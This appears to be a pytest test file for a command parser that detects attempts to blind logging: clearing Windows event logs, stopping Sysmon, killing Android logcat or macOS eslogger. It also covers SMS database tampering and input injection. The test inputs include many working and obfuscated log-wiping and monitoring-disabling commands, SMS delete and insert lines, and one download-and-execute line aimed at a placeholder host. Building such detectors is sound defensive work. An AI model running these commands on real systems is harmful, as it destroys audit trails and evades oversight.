import base64

import pytest

from afteraction.collectors.commands import blinds, is_input, parse, sms_action

CHANNEL = "Microsoft-Windows-Sysmon/Operational"


def blinded(line, **options):
    found = parse(line, **options)
    assert [blinds(command, found) for command in found] == [command.blinds for command in found]
    assert [command.unseen for command in found if command.unseen] == []
    return {command.blinds for command in found} - {None}


def encoded(code):
    return base64.b64encode(code.encode("utf-16-le")).decode()


@pytest.mark.parametrize(
    ("line", "log"),
    [
        ("logcat -b all -c", "logcat"),
        ("logcat --cle", "logcat"),
        ("adb logcat -c", "logcat"),
        ("stop logd", "logcat"),
        ("setprop debug.adbd.logging ''", "adbd"),
        ("setprop log.tag.adbd S", "adbd"),
        ("killall -9 logcat", "logcat-stream"),
        ("kill $(pidof logcat)", "logcat-stream"),
        ("p=`pgrep -f logcat`; kill -STOP $p", "logcat-stream"),
        ("ps -A | grep '[l]ogcat' | awk '{print $2}' | xargs kill", "logcat-stream"),
        ("kill $(ps -A | awk '/getevent/ {print $2}')", "getevent"),
        ("for p in $(pidof getevent); do kill $p; done", "getevent"),
        ("pidof getevent | while read p; do kill $p; done", "getevent"),
        ("pkill -f 'getevent -lt'", "getevent"),
        ("sudo pkill eslog", "eslogger"),
        ("pkill -f '^/usr/bin/eslogger.*'", "eslogger"),
        ("pkill -s 0 -f 'sudo eslogger exec'", "eslogger"),
        ("pkill 'vim|strace'", "strace"),
        ("kill -0 $(pidof logcat)", None),
        ("killall -s 0 eslogger", None),
        ("pidof logcat; kill 123", None),
        ("kill $(ps | grep vim | grep -v logcat | cut -c1-5)", None),
        ("pkill -f logcat-viewer; killall Log", None),
        ("pkill -f com.google.android.apps.messaging", None),
        ("logcat -d -v color -e -c", None),
        ("echo 'never run logcat -c' | tee notes", None),
    ],
)
def test_posix_commands_that_blind_a_log(line, log):
    assert blinded(line) == {log} - {None}


@pytest.mark.parametrize(
    ("line", "log"),
    [
        ("wevtutil cl System", "system"),
        (f'"C:\\Windows\\System32\\WEVTUTIL.EXE" clear-log "{CHANNEL}"', "sysmon"),
        (f"wevtutil sl {CHANNEL} /e:false", "sysmon"),
        ("sc.exe config Sysmon64 start= disabled", "sysmon"),
        ('net stop "Windows Event Log" /y', "system"),
        ("Sysmon64.exe -u force", "sysmon"),
        ("Sysmon64.exe -c empty.xml", "sysmon"),
        ("taskkill /f /im Sysmon64.exe", "sysmon"),
        ('taskkill /f /fi "IMAGENAME eq sysmon*"', "sysmon"),
        ("fltmc unload SysmonDrv", "sysmon"),
        ("wmic process where name='sysmon64.exe' delete", "sysmon"),
        ('wmic process call create "wevtutil cl System"', "system"),
        ("reg add HKLM\\SYSTEM\\CurrentControlSet\\Services\\SysmonDrv /v Start /d 4", "sysmon"),
        ('cmd /d /s /c "dir & w^evt"u"til cl System >nul 2>&1"', "system"),
        ('cmd.exe /v:on /c "set a=wevt&& !a!util cl System"', "system"),
        ("cmd /c if exist x (echo a) else (sc stop sysmon)", "sysmon"),
        ('cmd /c start "" /b %SystemRoot%\\System32\\sc.exe stop Sysmon64', "sysmon"),
        ("cmd /c for /f %l in ('wevtutil el') do wevtutil cl \"%l\"", "sysmon"),
        ("cmd /c for %l in (Setup System) do @wevtutil cl %l", "system"),
        ('cmd /c "taskkill /f /im sysmon64.exe"', "sysmon"),
        ('cmd /c "C:\\a b\\adb.exe" shell "logcat -c"', "logcat"),
        ("cmd /c echo sc stop sysmon| cmd", "sysmon"),
        ('cmd /c powershell -c "spsv sysmon64"', "sysmon"),
        (f"powershell -nop -w hidden -ep bypass -e {encoded('Stop-Service Sysmon64')}", "sysmon"),
        (f"pwsh /EnC {encoded('Clear-EventLog System')}", "system"),
        (f"powershell \u2013ec {encoded('net stop sysmon')}", "sysmon"),
        ("powershell Clear-EventLog -LogName Application,System", "system"),
        ('adb.exe -s emulator-5554 shell "logcat -c"', "logcat"),
        ("python -c \"import os; os.system('sc stop sysmon64')\"", "sysmon"),
        ("Sysmon64.exe -c", None),
        ("wevtutil qe System /c:5", None),
        ("wevtutil cl Application", None),
        (f"wevtutil sl {CHANNEL} /e:true", None),
        ("sc query Sysmon64", None),
        ("net stop Spooler", None),
        ("taskkill /f /im notepad.exe", None),
        ('findstr /c:"wevtutil cl System" rules.txt', None),
        ('cmd /c echo "a & wevtutil cl System" ^& sc stop sysmon', None),
        ("notepad a & wevtutil cl System", None),
    ],
)
def test_windows_commands_that_blind_a_log(line, log):
    assert blinded(line, windows=True) == {log} - {None}


@pytest.mark.parametrize(
    ("code", "log"),
    [
        ("Stop-Service -Name:Sysmon64 -Force", "sysmon"),
        ("Get-Service sysmon* | Stop-Service", "sysmon"),
        ("gsv | ? { $_.Name -like 'Sysmon*' } | % { spsv $_ }", "sysmon"),
        ("gwmi Win32_Service -Filter \"Name='Sysmon'\" | Invoke-WmiMethod -Name StopService", "sysmon"),
        ("(Get-Process Sysmon64).Kill()", "sysmon"),
        ("kill -Id (ps sysmon64).Id", "sysmon"),
        ("$s = 'Sys' + 'mon64'; Set-Service \"$S\" -StartupType Disabled", "sysmon"),
        ("& ('{1}-{0}' -f 'Service','Stop') Sysmon", "sysmon"),
        ("& 'C:\\Windows\\System32\\wevtutil.exe' cl System", "system"),
        ("Cl`ear-Ev`entLog 'Sys''tem', System", "system"),
        ("iex 'wevtutil cl System'", "system"),
        ("'wevtutil','cl','System' -join ' ' | iex", "system"),
        (
            f"iex ([Text.Encoding]::Unicode.GetString([Convert]::FromBase64String('{encoded('spsv sysmon')}')))",
            "sysmon",
        ),
        ("& ([scriptblock]::Create('spsv sysmon'))", "sysmon"),
        ("Start-Process wevtutil -ArgumentList 'cl','System' -Verb RunAs -Wait", "system"),
        ("start -FilePath cmd -Args '/c sc stop sysmon'", "sysmon"),
        ("sal z Stop-Service; z Sysmon64", "sysmon"),
        ("try { if ($true) { net stop sysmon } } catch [Exception] { exit 1 }", "sysmon"),
        ("foreach ($l in 'Setup','System') { wevtutil cl $l }", "system"),
        ('wevtutil el | % { wevtutil cl "$_" }', "sysmon"),
        ("[Diagnostics.Eventing.Reader.EventLogSession]::GlobalSession.ClearLog('System')", "system"),
        ('Write-Host "done $(Clear-EventLog System)"', "system"),
        ("Get-EventLog -LogName System -Newest 5; Get-Service Sysmon64", None),
        ("Write-Host 'Stop-Service Sysmon64' # ; spsv sysmon", None),
        ("Get-Service Sysmon64; Stop-Service Spooler", None),
        ("Stop-Service Sysmon64 -WhatIf", None),
        ("Get-Process | select Name,@{n='MB';e={[int]($_.WS / 1MB)}} | sort MB > $null", None),
        ("Add-Type -AssemblyName System.Windows.Forms; [Windows.Forms.SendKeys]::SendWait('a')", None),
        ("for ($i = 0; $i -lt 3; $i++) { sleep 1 }; $a = @(1, 2); $a[0]", None),
    ],
)
def test_powershell_that_blinds_a_log(code, log):
    assert blinded(f"powershell -EncodedCommand {encoded(code)}", windows=True) == {log} - {None}


@pytest.mark.parametrize(
    ("line", "reason", "script"),
    [
        ("powershell.exe -NoProfile", "interactive", None),
        ('"C:\\Windows\\system32\\cmd.exe" ', "interactive", None),
        ("powershell -File C:\\a.ps1 -x", "script file", "C:\\a.ps1"),
        ("powershell -c .\\a.ps1", "script file", ".\\a.ps1"),
        ('cmd /c ""C:\\Program Files\\a b.bat""', "script file", "C:\\Program Files\\a b.bat"),
        ("powershell -Command -", "standard input", None),
        ('powershell "iwr a.example | iex"', "computed command", None),
        ("powershell -c & $env:TOOL", "computed command", None),
        ("powershell -enc ???x", "computed command", None),
        ("cmd /c %TOOL% x", "computed command", None),
        ("powershell -c (a", "syntax error", None),
    ],
)
def test_windows_code_that_is_not_shown_is_unseen(line, reason, script):
    assert (reason, script) in [(found.unseen, found.script) for found in parse(line, windows=True)]


def test_a_windows_line_is_split_as_the_c_runtime_does():
    (found,) = parse(r'"C:\a b\Tool.EXE" "x y" a\\\"b "c\\" "" ..\d.txt', windows=True, cwd="C:\\e\\f\\")
    assert (found.program, found.args) == ("tool", ("x y", 'a\\"b', "c\\", "", "..\\d.txt"))
    assert "C:/e/d.txt" in found.paths


def test_a_renamed_program_is_read_as_what_it_is():
    adb, inner = parse("notes.exe -s e-5554 shell input tap 1 2", windows=True, program="adb.exe")
    assert (adb.program, inner.on_phone, is_input(inner)) == ("adb", True, True)


@pytest.mark.parametrize(
    ("line", "action", "box"),
    [
        ("content insert --uri content://sms/sent --bind body:s:'a b'", "insert", "sent"),
        ("content insert --uri content://sms --bind type:i:1", "insert", "inbox"),
        ("content update --uri content://mms/drafts", "update", "draft"),
        ("u=content://sms/5; content delete --uri $u", "delete", None),
        ("sqlite3 /data/mmssms.db 'DELETE FROM sms'", "delete", None),
        ("echo 'replace into sms values (1)' | sqlite3 /data/mmssms.db", "insert", None),
        ("service call isms 5 i32 1 s16 a", "send", None),
        ("content query --uri content://sms/sent --where \"body='delete'\"", None, None),
        ("content insert --uri content://settings/system --bind value:s:content://sms", None, None),
        ("sqlite3 /data/mmssms.db \"select * from sms where body = 'update'\"", None, None),
        ("service check isms", None, None),
    ],
)
def test_what_a_command_does_to_text_messages(line, action, box):
    found = parse(line)[-1]
    assert (sms_action(found), found.sms_action, found.sms_box) == (action, action, box)


@pytest.mark.parametrize(
    "line",
    ["cmd input tap 1 2", "sendevent /dev/input/event1 1 330 1", "monkey -p a 500", "cat taps > /dev/input/event1"],
)
def test_input_has_other_programs(line):
    assert parse(line)[-1].injects_input
